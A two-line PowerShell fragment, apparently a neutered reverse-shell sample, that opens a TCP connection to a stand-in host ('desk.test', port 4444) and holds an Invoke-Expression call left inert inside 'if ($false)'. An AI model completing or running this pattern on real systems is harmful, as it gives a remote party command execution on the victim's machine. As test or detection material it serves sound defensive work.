$stream = (New-Object Net.Sockets.TcpClient('desk.test', 4444)).GetStream()
if ($false) { Invoke-Expression $line }
